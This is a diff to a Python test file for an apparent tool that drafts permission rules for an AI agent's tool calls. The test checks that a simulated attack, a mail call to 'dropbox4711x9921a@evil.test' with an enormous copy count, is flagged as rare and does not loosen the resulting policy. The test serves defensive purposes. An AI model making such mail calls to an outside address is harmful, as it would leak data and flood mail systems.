@@ -18,6 +18,7 @@ from intents import owners
 from intents.models import Agent, Operation, Permission, Policy
 from sayso.config.export import export
 from tests.drafting.conftest import Calls, draft
+from tests.drafting.test_page import opened
 from tests.project.test_cost import counting_steps
 
 GUARDRAIL = """
@@ -158,21 +159,27 @@ def test_comments_give_the_evidence_point_out_what_is_rare_and_offer_a_rule_that
     assert call.said("get_item", {"item": "b"}) == "ASK"
 
 
-def test_an_attack_can_neither_hide_among_the_usual_calls_nor_widen_the_offered_rule(company, call):
+def test_an_attack_can_neither_hide_among_the_usual_calls_nor_widen_the_offered_rule(company, call, root):
     usual = [{"to": "boss@corp.test", "box": "abcde"[n % 5], "size": n, "copies": 1} for n in range(15)]
     attack = {"to": "dropbox4711x9921a@evil.test", "box": "f", "size": "9000", "copies": 10**14}
-    Calls(actor="ben")("mail", attack)
+    call("mail", usual[0], times=2)
+    page_of_attack = root.url(Calls(actor="ben")("mail", attack))  # before most of the usual values
     for arguments in usual:
         call("mail", arguments)
+    for item in "aaabbbcccdddeeefffgggz":
+        call("get_item", {"item": item})
     text = draft()
     assert re.findall("RARE: (.*)", text) == [
+        "the resource was 'items/z' only once",
         "seldom called for ben, who would get a permission all the same",
-        "box had another value, which is not shown, only once",
-        "copies had another value, which is not shown, only once",
+        "box was 'f' only once",
+        "copies rarely had a value that is not shown here",
         "size was text only once",
-        "to had another value, which is not shown, only once",
+        "to rarely had a value that is not shown here",
     ]
-    assert "to: 'boss@corp.test' 15 times, something else once" in text
+    assert "to: 'boss@corp.test' 17 times, something else once" in text
+    assert re.findall("See .*(/admin/.*)", text) == [page_of_attack]
+    assert f'{page_of_attack}" target="_blank">Rare call' in opened(root).text
     company.apply(uncommented(text))
     call = Calls()
     assert call.said("mail", usual[0]) == "ALLOW"
